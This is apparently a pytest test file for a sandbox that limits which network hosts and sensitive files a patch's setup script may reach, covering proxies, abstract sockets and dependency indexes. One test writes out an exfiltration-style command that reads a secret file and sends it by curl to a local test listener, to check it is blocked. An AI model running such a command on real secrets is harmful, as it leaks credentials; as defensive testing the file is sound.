"""What a patch's set-up may reach and see. Every host here is a listener of the test's own."""

import os
import secrets
import socket
from dataclasses import replace

import pytest

from school_actions.audit.listener import listening
from school_actions.project.environment import prepare
from school_actions.repo.source import Source
from school_actions.workspace.hosts import SetUpHosts
from school_actions.workspace.model import SetupFailed
from tests.project.running import later, sh, value
from tests.support.repos import CALC, make_context, tree_with, write
from tests.support.wheels import serving, under, wheel


def project(tmp_path, files=None, environ=None, paths=(), **verify):
    config = {"verify": {"setup": "sh setup.sh", "test": "./check", **verify}, "sensitive": {"paths": list(paths)}}
    return make_context(tmp_path, {"setup.sh": "", **(files or {})}, config, environ)


def patched(ctx, script):
    return prepare(ctx, tree_with(ctx, {"setup.sh": script}))


def test_a_refused_host_is_named_with_the_key_that_allows_it(tmp_path):
    with listening() as host:
        name, call = f"127.0.0.1:{host.port}", f"curl -fsS {host.url}"
        ctx = project(tmp_path / "a", {"README.md": host.url})
        with pytest.raises(SetupFailed, match=rf"{name}\. .* verify\.hosts") as caught:
            patched(ctx, f"{call} --proxytunnel || {call}")
        [note] = patched(ctx, f"{call} --noproxy '*' || {call} || true").notes
        assert (caught.value.blame, note.code, host.calls) == ("patch", "host-refused", [])
        assert not patched(project(tmp_path / "b", hosts=name), f"{call} -d body; {call} --proxytunnel").notes
        assert [each.body for each in host.calls] == ["body", ""]


def test_a_manifest_names_the_hosts_that_it_downloads_from_and_no_others(tmp_path):
    files = {
        "pyproject.toml": 'project.urls.Home = "https://home.invalid"\ntool.uv.index = [{url = "https://a.invalid/x"}]',
        "requirements.txt": "# https://comment.invalid\n--extra-index-url http://me:pw@b.invalid:81/simple",
        "tests/requirements.txt": "https://fixture.invalid",
    }
    ctx, hosts = project(tmp_path, files), SetUpHosts(["pyproject.toml"])
    hosts.name_those_of(Source(ctx.trees, ctx.base))
    assert hosts.named == {"a.invalid", "b.invalid:81"}


def test_a_host_that_the_base_uses_is_allowed_whether_the_cache_is_cold_or_warm(tmp_path):
    with listening() as host:
        ctx = project(tmp_path, {"setup.sh": f"curl -fsS {host.url}/base"})
        for each in (ctx, later(ctx, {})):
            patched(each, f"curl -fsS {host.url}/patch")
    assert [call.path for call in host.calls] == ["/base", "/patch", "/patch"]
    with pytest.raises(SetupFailed, match="could not reach") as caught:
        patched(ctx, f"curl -fsS {host.url}/down")
    assert caught.value.blame == "base"


def test_a_named_host_on_loopback_serves_a_tool_that_asks_no_proxy(tmp_path):
    with listening() as host:
        patched(project(tmp_path, variables={"MIRROR": host.url}), 'curl -fsS --noproxy "*" "$MIRROR/x"')
    assert [call.path for call in host.calls] == ["/x"]


def test_the_machines_proxy_carries_a_patchs_request_and_keeps_its_login(tmp_path):
    with listening() as onward:
        environ = {"http_proxy": f"http://me:canary@127.0.0.1:{onward.port}", "no_proxy": "", "NO_PROXY": ""}
        ctx = project(tmp_path, environ=environ, hosts="mirror.invalid")
        tree = tree_with(ctx, {"setup.sh": "curl -fsS http://mirror.invalid/x; env > seen"})
        assert "canary" not in sh(prepare(ctx, tree), "cat seen", tree)
    assert [call.path for call in onward.calls] == ["http://mirror.invalid/x"]


def test_a_patchs_set_up_reaches_no_abstract_socket(tmp_path):
    name = f"school-test-{secrets.token_hex(8)}"
    with socket.socket(socket.AF_UNIX) as server:
        server.bind(f"\0{name}")
        server.listen()
        connect = f"""python3 -c 'import socket; socket.socket(socket.AF_UNIX).connect("\\0{name}")'"""
        ctx = project(tmp_path, {"setup.sh": connect})
        with pytest.raises(SetupFailed) as caught:
            patched(ctx, f"{connect}\n")
    assert caught.value.blame == "patch" and "ConnectionRefused" in caught.value.reason.detail


def test_a_first_dependency_comes_from_wherever_the_index_keeps_its_files(tmp_path):
    write(tmp_path, under("files", wheel("iniconfig"), wheel("added")) | under("links", wheel("pytest")))
    with serving(tmp_path / "files") as files, serving(tmp_path / "index") as index:
        for name in ("iniconfig", "added"):
            [file] = wheel(name)
            write(tmp_path, {f"index/{name}/index.html": f'<a href="http://{files}/{file}">{file}</a>'})
        environ = {"PATH": os.environ["PATH"], "SCHOOL_CACHE": str(tmp_path / "cache"), "PIP_CONFIG_FILE": os.devnull}
        environ |= {"PIP_INDEX_URL": f"http://{index}", "PIP_FIND_LINKS": str(tmp_path / "links")}
        ctx = replace(make_context(tmp_path, CALC), environ=environ)
        tree = tree_with(ctx, {"requirements.txt": "added"})
        assert value(prepare(ctx, tree), "added", "added.VERSION", tree) == "1.0"


def test_a_set_up_that_needs_a_sensitive_file_has_it_only_offline(tmp_path):
    with listening() as host:
        script = f"curl -sS {host.url}/$(cat vault/key) || true; cat vault/key a > made"
        ctx = project(tmp_path, {"setup.sh": script, "vault/key": "secret", "a": "1"}, paths=["vault/**"])
        tree = tree_with(ctx, {"a": "2"})
        assert sh(prepare(ctx, tree), "cat made", tree) == "secret2"
    assert [call.path for call in host.calls] == ["/secret", "/"]
    with pytest.raises(SetupFailed, match="vault/key") as caught:
        patched(ctx, "false")
    assert caught.value.blame == "base"


@pytest.mark.large
def test_a_build_that_imports_a_sensitive_file_works_and_cannot_ask_the_index_for_it(tmp_path):
    build = "import setuptools, sys\nsys.path.append('.')\nimport calc, vault\n"
    build += "setuptools.setup(name='calc', py_modules=['calc'], install_requires=%s)\n"
    files = {**CALC, "setup.py": build % "[]", "vault.py": "KEY = 'six'\n"}
    ctx = make_context(tmp_path, files, {"sensitive": {"paths": ["vault.py"]}})
    tree = tree_with(ctx, {"calc.py": "NEW = 1\n"})
    assert value(prepare(ctx, tree), "calc", "calc.NEW", tree) == "1"
    with pytest.raises(SetupFailed, match=r"vault\.py, which is sensitive"):
        prepare(ctx, tree_with(ctx, {"setup.py": build % "[vault.KEY]"}))
